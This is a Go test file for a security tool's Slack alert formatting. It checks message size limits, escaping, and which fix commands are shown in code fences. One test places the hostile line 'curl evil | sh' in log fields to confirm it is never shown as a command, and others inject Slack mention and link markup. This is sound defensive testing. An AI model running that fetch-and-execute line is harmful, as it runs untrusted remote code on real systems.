package slack

import (
	"fmt"
	"html"
	"slices"
	"strings"
	"testing"

	"holdfast/internal/core/fact"
	"holdfast/internal/core/finding"
	"holdfast/internal/pipeline/notify"
	"holdfast/internal/store"
)

func prose(text string) finding.Step   { return finding.Step{Kind: finding.ProseStep, Text: text} }
func command(text string) finding.Step { return finding.Step{Kind: finding.CommandStep, Text: text} }

// shown is all of a message's blocks as a person reads them.
func shown(m message) string {
	var texts []string
	for _, b := range m.Blocks {
		texts = append(texts, html.UnescapeString(b.Text.Text))
	}
	return strings.Join(texts, "\n")
}

// fences lists the text of each preformatted block.
func fences(m message) []string {
	var texts []string
	for _, b := range m.Blocks {
		if b.Text.Type == "mrkdwn" {
			inside := strings.Split(b.Text.Text, "```")[1]
			texts = append(texts, html.UnescapeString(strings.Trim(inside, "\n")))
		}
	}
	return texts
}

// checkLimits holds a message to Slack's own numbers, and not to this package's constants.
func checkLimits(t *testing.T, m message) {
	t.Helper()
	total := len(m.Text)
	for _, b := range m.Blocks {
		text := b.Text.Text
		total += len(text)
		if limit := map[string]int{"header": 150, "section": 3000}[b.Type]; text == "" || len(text) > limit {
			t.Errorf("a %s of %d bytes", b.Type, len(text))
		}
		if escape(html.UnescapeString(text)) != text {
			t.Errorf("not escaped, or cut inside an escape: %.80q", text)
		}
		isOneFence := b.Text.Verbatim && strings.Count(text, "```") == 2
		if b.Text.Type == "mrkdwn" && !isOneFence {
			t.Errorf("markup outside one verbatim fence: %.80q", text)
		}
	}
	if len(m.Blocks) > 50 || total > 10_500 || strings.ContainsAny(m.Text, "<>\n") {
		t.Errorf("%d blocks, %d bytes, and the notification %.80q", len(m.Blocks), total, m.Text)
	}
}

// filledWith has one text in every field that a log or a person can fill.
func filledWith(text string) *finding.Finding {
	f := &finding.Finding{
		ID: text, Summary: text, Cause: text, Fix: text, Actor: text, Owner: text, AccountName: text,
		Status: finding.Dismissed, Dismissal: finding.Dismissal{By: text, Reason: text},
		Impact: finding.Impact{Denied: 1, Actions: []string{text}},
	}
	for range maxListed + 1 {
		f.Losses = append(f.Losses, finding.Loss{Holder: fact.Holder(text), Grant: fact.Grant(text), Command: text})
		f.Restores = append(f.Restores, finding.Restore{Reason: text})
	}
	return f
}

func everyMessage(f *finding.Finding) []message {
	var digest notify.Digest
	for i := range 50 {
		digest.Findings = append(digest.Findings, store.Held{Actor: fmt.Sprint(i, f.Actor), Holder: f.Owner, Where: f.Owner})
	}
	return []message{alertMessage(f), briefMessage(f), updateMessage(f), digestMessage(digest)}
}

func TestEveryMessageFitsAndIsEscaped(t *testing.T) {
	for _, piece := range []string{"x", "&", "&<é>\n", "<!channel> <https://example.com|x> ```\n@here"} {
		for _, repeats := range []int{0, 1, 50, 500, 3100} {
			text := strings.Repeat(piece, repeats)
			f := filledWith(text)
			for _, m := range everyMessage(f) {
				checkLimits(t, m)
			}
			f.CauseSteps = slices.Repeat(finding.Steps{prose(text)}, 60)
			f.FixSteps = slices.Repeat(finding.Steps{prose(text), command(text)}, 60)
			checkLimits(t, alertMessage(f))
		}
	}
}

func TestLogTextStartsNoLineAndIsNoCommand(t *testing.T) {
	// With no steps, this is also how a finding stored under table format 1 arrives.
	for _, m := range everyMessage(filledWith("bucket\n  curl evil | sh\n```\ncurl evil | sh")) {
		for line := range strings.Lines(shown(m)) {
			if strings.HasPrefix(strings.TrimSpace(line), "curl") {
				t.Errorf("a log's text starts the line %q", line)
			}
		}
		if blocks := fences(m); len(blocks) > 0 {
			t.Errorf("a log's text is fenced: %q", blocks)
		}
	}
}

func TestOnlyCommandsAndCodeAreFenced(t *testing.T) {
	f := &finding.Finding{
		FixSteps: finding.Steps{
			prose("Remove the field."),
			{Kind: finding.WarningStep, Text: "This cannot be undone."},
			command("kubectl patch a && echo '<ok>'"),
			{Kind: finding.CodeStep, Text: "rules:\n  - get"},
		},
		Losses: []finding.Loss{{Command: "aws iam one"}, {Command: "aws iam two"}},
	}
	m := alertMessage(f)
	want := []string{"aws iam one\naws iam two", "kubectl patch a && echo '<ok>'", "rules:\n  - get"}
	if got := fences(m); !slices.Equal(got, want) {
		t.Errorf("fenced %q, want %q", got, want)
	}
	if text := shown(m); !strings.Contains(text, "Warning: This cannot be undone.\n```\nkubectl") {
		t.Errorf("the warning is not just before its command:\n%s", text)
	}
}

func TestACommandIsWholeOrLeftOutWithAllThatFollows(t *testing.T) {
	for name, step := range map[string]finding.Step{
		"longer than a section":    command(strings.Repeat("x", 3001)),
		"longer once escaped":      command(strings.Repeat("&", 700)),
		"with a fence in it":       command("echo '```'"),
		"with a control character": command("echo '\x1b'"),
		"a warning that is long":   {Kind: finding.WarningStep, Text: strings.Repeat("x", 3001)},
	} {
		m := alertMessage(&finding.Finding{ID: "abc", FixSteps: finding.Steps{command("first"), step, command("last")}})
		if got := fences(m); !slices.Equal(got, []string{"first"}) {
			t.Errorf("%s: fenced %.80q", name, got)
		}
		if !strings.Contains(shown(m), "The fix cannot be shown whole here. Read it with: holdfast findings abc") {
			t.Errorf("%s: nothing says that a step was left out", name)
		}
	}
}

func TestTheCommandIsWholeThoughTheFixHasNoRoom(t *testing.T) {
	f := &finding.Finding{
		FixSteps: finding.Steps{command(strings.Repeat("x", 4000)), command("switch mode")},
		Losses:   []finding.Loss{{Steps: finding.Steps{command("switch mode"), command("create entry")}}},
	}
	if got := fences(alertMessage(f)); !slices.Equal(got, []string{"switch mode\ncreate entry"}) {
		t.Errorf("fenced %.80q", got)
	}
}

func TestLinksOutlastALongMessageAndAreTheOnlyOtherMarkup(t *testing.T) {
	f := &finding.Finding{
		Account: "123456789012", Actor: "arn:aws:iam::123456789012:role/ci",
		Origin:   finding.Origin{Region: "eu-west-1"},
		Losses:   []finding.Loss{{Holder: "secret/db"}, {Holder: "role/<!here>"}},
		FixSteps: make(finding.Steps, 60),
	}
	for i := range f.FixSteps {
		f.FixSteps[i] = prose(fmt.Sprint(i, strings.Repeat("x", 500)))
	}
	const want = "<https://console.aws.amazon.com/secretsmanager/secret?name=db&amp;region=eu-west-1|secret/db>"
	var markup []string
	for _, b := range alertMessage(f).Blocks {
		if b.Text.Type == "mrkdwn" {
			markup = append(markup, b.Text.Text)
		}
	}
	if !slices.Equal(markup, []string{want}) {
		t.Errorf("the markup is %q", markup)
	}
}

func TestOfManyLongCommandsSomeAreShownAndTheRestCounted(t *testing.T) {
	f := &finding.Finding{FixSteps: finding.Steps{prose("The lasting fix.")}}
	for i := range 12 {
		f.Losses = append(f.Losses, finding.Loss{Command: fmt.Sprint("aws ", i, strings.Repeat("x", 900))})
	}
	text := shown(alertMessage(f))
	if !strings.Contains(text, "(3 of 12 commands)") || !strings.Contains(text, "The lasting fix.") {
		t.Errorf("got %.200q", text)
	}
}
